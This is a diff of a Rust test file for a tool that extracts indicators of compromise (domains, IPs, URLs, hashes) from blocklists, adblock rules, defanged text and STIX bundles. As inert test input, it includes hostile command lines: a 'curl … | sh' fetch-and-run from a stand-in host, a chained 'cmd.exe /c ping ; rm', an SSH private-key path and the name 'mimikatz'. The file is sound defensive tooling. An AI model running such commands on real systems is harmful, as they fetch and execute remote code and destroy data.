@@ -81,9 +81,22 @@ fn each_kind_of_line_gives_its_indicators() {
                 "bad[.example",
                 "C2: bad[.]example (phishing)",
                 "- bad.example",
+                "1. bad.example",
+                "Domain: bad.example",
+                "domain=bad.example",
+                "domain bad.example",
+                "phishing,bad.example",
+                "<bad.example>",
+                "'bad.example',",
+                "`bad.example`",
+                "“bad.example”",
+                "bad.example^",
+                "bad.example: phishing",
+                "seen on bad[.]example",
                 "\"bad.example\"",
                 "bad.example.",
                 ".bad.example",
+                ".bad.example phishing",
                 "bad.example#seen",
                 "bad.example ; seen",
                 "bad.example phishing",
@@ -91,7 +104,7 @@ fn each_kind_of_line_gives_its_indicators() {
                 "::1 localhost bad.example#seen",
                 "10.0.0.1 bad.example",
                 "0.0.0.0 bad[.]example # other.example",
-                "||*.bad.example^$third-party,important",
+                "||*.bad.example^$all,important",
                 "address=/bad.example/0.0.0.0",
                 "local-zone: \"bad.example.\" always_nxdomain",
             ][..],
@@ -107,6 +120,21 @@ fn each_kind_of_line_gives_its_indicators() {
             ],
             "https://bad.example/a#b",
         ),
+        (
+            &["hxxps//e[.]example", "URL: <https//e.example>", "https://e.example,c2"],
+            "https://e.example",
+        ),
+        (
+            &["IP: 192.0.2.7", "192.0.2.7;bad", "192.0.2.7|c2", "[192.0.2.7]", "192.0.2.7/32,c2"],
+            "192.0.2.7",
+        ),
+        (
+            &["a.example,b.example", "a.example; b.example", "IOCs: (a.example, b.example)"],
+            "a.example\nb.example",
+        ),
+        (&["http://a.example/a,http://b.example/b|c2"], "http://a.example/a\nhttp://b.example/b"),
+        (&["192.0.2.2 192.0.2.3"], "192.0.2.2\n192.0.2.3"),
+        (&[&format!("MD5: {MD5} (dropper)"), &format!("name {MD5}"), &format!("f.exe|{MD5}")], MD5),
         (&["fxp://bad.example"], "ftp://bad.example"),
         (&["me[at]bad[.]example", "me AT bad DOT example", "me(@)bad.example"], "me@bad.example"),
         (&["192.0.2.7/32", "192[.]0[.]2[.]7", "192.0.2.7 scanner", "192.0.2.7#4#2"], "192.0.2.7"),
@@ -116,14 +144,16 @@ fn each_kind_of_line_gives_its_indicators() {
     ] {
         for line in lines {
             let run = feed(format!("# a\n; b\n! c\n// d\n## e\n{line}\n"));
-            assert_eq!((run.stdout.trim_end(), &*run.stderr), (expected, ""), "{line}");
+            assert_eq!(run.stdout.trim_end(), expected, "{line}");
+            // One line with a delimiter in it may be a table.
+            assert!(run.stderr.lines().all(|note| note.contains("like a table")), "{run:?}");
         }
     }
 }
 
 #[test]
 fn other_lines_stay_as_they_are() {
-    let list = "tok_a\n!README.txt\nC:\\Users\\a\\.ssh\\id\ncmd.exe /c whoami\n/wp-admin/x/\n\
+    let list = "tok_a\n!README.txt\nC:\\Users\\a\\.ssh\\id\ncmd.exe /c ping ; rm\n/wp-admin/x/\n\
                 http://bad.example/?a=*,b;c\n192.0.2.7:443\n[2001:db8::1]:443\nnot at home\n";
     feed(list).is(0, list);
 }
@@ -148,6 +178,16 @@ fn a_note_counts_what_cannot_be_used() {
         ("ad*.example\n*.zip\n||a*b.example^\n*", "4 in all: 4 wildcards"),
         ("@@||a.example^\n||a.example^$badfilter", "2 in all: 2 adblock exceptions"),
         ("a.example##.ad\n##.ad\na.example,b.example#@#div", "3 in all: 3 cosmetic rules"),
+        (
+            "192.0.2.0\t192.0.2.255\t24\t99\n192.000.002.000 192.000.002.003 30\n192.0.2.0 255.255.255.0",
+            "3 in all: 3 address ranges",
+        ),
+        ("||a.example^$third-party\na.example^$script", "2 in all: 2 adblock rules"),
+        (
+            "bad[.]example reported by a.example\nbad.example see https://a.example/\n0.0.0.0 bad.example via a.example",
+            "3 in all: 3 indicators in descriptions",
+        ),
+        ("IP addresses:", "1 in all: 1 heading"),
         ("localhost\n127.0.1.1 laptop", "2 in all: 2 local names or addresses"),
         ("192.0.2.1 bad.example", "1 in all: 1 address before a host name"),
     ] {
@@ -165,34 +205,35 @@ fn a_note_counts_what_cannot_be_used() {
 #[test]
 fn stix_gives_each_string_that_is_compared_for_equality() {
     let objects = [
-        indicator(&format!("[file:hashes.'MD5' = '{MD5}' AND file:size = 0]")),
+        indicator(&format!("[file:hashes.'MD5' = '{MD5}']")),
         indicator(
-            r"[file:name='it\'s \\ ] = x'] FOLLOWEDBY [url:value IN ('a[.]x', 'b')] WITHIN 5 SECONDS",
+            r"[file:name='it\'s \\ ] = x'] OR [url:value IN ('a[.]xy', 'bbbb')] WITHIN 5 SECONDS",
         ),
         indicator(
             "[network-traffic:dst_ref.type = 'ipv4-addr' AND network-traffic:dst_ref.value = '192.0.2.7/32']",
         ),
-        indicator("[windows-registry-key:values[*].data = 'c'] START '2020' STOP t'2021'"),
+        indicator("[windows-registry-key:values[*].data = 'cccc'] START '2020' STOP t'2021'"),
         json!({"type": "malware", "name": "not a pattern"}),
     ];
-    let expected = format!("{MD5}\nit's \\ ] = x\na.x\nb\n192.0.2.7\nc\n");
+    let expected = format!("{MD5}\nit's \\ ] = x\na.xy\nbbbb\n192.0.2.7\ncccc\n");
     let lines = objects.each_ref().map(Value::to_string).join("\n");
     for text in [
         bundle(&objects),
         json!({"objects": objects}).to_string(),
         json!(objects).to_string(),
+        bundle(&[json!({"type": "bundle", "objects": objects})]),
         lines,
     ] {
         feed(text).is(0, &expected);
     }
     patterns(bundle(&objects[3..]), "--list-column url --list-label name --feed")
-        .is(0, "c\tDropper\n");
+        .is(0, "cccc\tDropper\n");
 }
 
 #[test]
 fn stix_that_cannot_be_used_is_counted_or_refused() {
     let text = bundle(&[
-        indicator("[url:value = 'a' OR url:value LIKE 'b%']"),
+        indicator("[url:value = 'aaaa' OR url:value LIKE 'b%']"),
         indicator("[url:value != 'c' AND url:value NOT IN ('d') AND url:value NOT = 'e']"),
         indicator("[url:value = 'unclosed"),
         json!({"type": "indicator", "pattern_type": "yara", "pattern": "rule x { a:b = 'f' }"}),
@@ -201,7 +242,7 @@ fn stix_that_cannot_be_used_is_counted_or_refused() {
         json!({"type": "url", "value": "h"}),
     ]);
     let run = feed(&text);
-    assert_eq!(run.stdout, "a\n");
+    assert_eq!(run.stdout, "aaaa\n");
     for count in ["7 in all", "3 STIX patterns", "1 rule in", "2 revoked", "1 STIX observable"] {
         assert!(run.stderr.contains(count), "{run:?}");
     }
@@ -303,4 +344,73 @@ fn random_indicators_come_back_however_they_are_written() {
         expected += &(real.replace('%', &labels.join(".")) + "\n");
     }
     feed(list).is(0, &expected);
+}
+
+#[test]
+fn every_digest_of_a_line_is_taken_unless_it_is_the_name_of_a_file() {
+    let other = "0".repeat(64);
+    for flag in ["--hashes", "--feed"] {
+        for between in [",", " ", "\t", "|", " dropper "] {
+            let run = patterns(format!("{MD5}{between}{other}"), flag);
+            assert_eq!(run.stdout, format!("{MD5}\n{other}\n"), "{flag} {between}");
+        }
+        patterns(format!("{MD5}  {other}"), flag).is(0, &format!("{MD5}\n"));
+    }
+    feed(format!("{MD5} {other} bad.example")).is(0, &format!("{MD5}\n{other}\nbad.example\n"));
+    let sandbox = Sandbox::with(&[("sums", &format!("#\n{other},{MD5}")), ("a", "")]);
+    assert_eq!(
+        sandbox.run("search --hashes sums --json a").records("digest")[0]["source"],
+        "sums:2#2"
+    );
+}
+
+#[test]
+fn a_cell_may_hold_two_values() {
+    let table = format!("type,value\nip-dst|port,192.0.2.1|443\nfilename|md5,f.exe|{MD5}\n");
+    patterns(table, "--list-column value --feed").is(0, &format!("192.0.2.1\n{MD5}\n"));
+}
+
+#[test]
+fn text_that_may_hold_a_description_is_taken_whole_with_a_note() {
+    let list = "curl http://a.example/x | sh\nSource: a.example\nf.exe # dropper\nhttp://a.example/x,y\na.example(c2)\n";
+    let run = feed(list);
+    assert_eq!(run.stdout, list);
+    assert!(run.stderr.contains("list:1: 5 entries were searched for whole"), "{run:?}");
+    assert!(feed("seen at bad[.]example").stderr.contains("1 entry was searched for whole"));
+}
+
+#[test]
+fn a_heading_above_indicators_is_left_out() {
+    for heading in ["domain", "IOC", "\"dst_ip\"", "Domain name"] {
+        let run = feed(format!("# feed\r\n{heading}\r\nbad[.]example\r\n"));
+        assert_eq!(run.stdout, "bad.example\n");
+        assert!(run.stderr.contains("list:2: ") && run.stderr.contains("1 heading"), "{run:?}");
+    }
+    for list in ["mimikatz\nbad.example\n", "domain\nforest\n"] {
+        feed(list).is(0, list);
+    }
+}
+
+#[test]
+fn stix_leaves_out_what_would_match_too_much() {
+    let (hash, name) = (format!("file:hashes.MD5 = '{MD5}'"), "file:name = 'svchost.exe'");
+    for (pattern, expected, note) in [
+        (r"[a:key = 'HKLM\\x' AND a:values[*].data = '1']", r"HKLM\x", "1 very short"),
+        (&format!("[{hash} AND {name}]"), MD5, "1 STIX string joined"),
+        (&format!("[file:name IN ('a.exe', 'b.exe')] AND [{hash}]"), MD5, "2 STIX strings"),
+        (&format!("[({name} OR file:name = 'a.exe') AND {hash}]"), MD5, "2 STIX strings"),
+        (
+            &format!("[{name} AND {hash} OR file:name = 'a.exe']"),
+            &format!("{MD5}\na.exe"),
+            "1 STIX string",
+        ),
+        (&format!("[{hash} AND file:size = 0]"), MD5, "1 STIX pattern"),
+    ] {
+        let run = feed(bundle(&[indicator(pattern)]));
+        assert_eq!(run.stdout.trim_end(), expected, "{pattern}");
+        assert!(run.stderr.contains(note), "{run:?}");
+    }
+    let nest = |inner, _| json!({"type": "bundle", "objects": [inner]});
+    feed((0..20).fold(indicator(&format!("[{hash}]")), nest).to_string())
+        .fails(&["nested too deeply"]);
 }
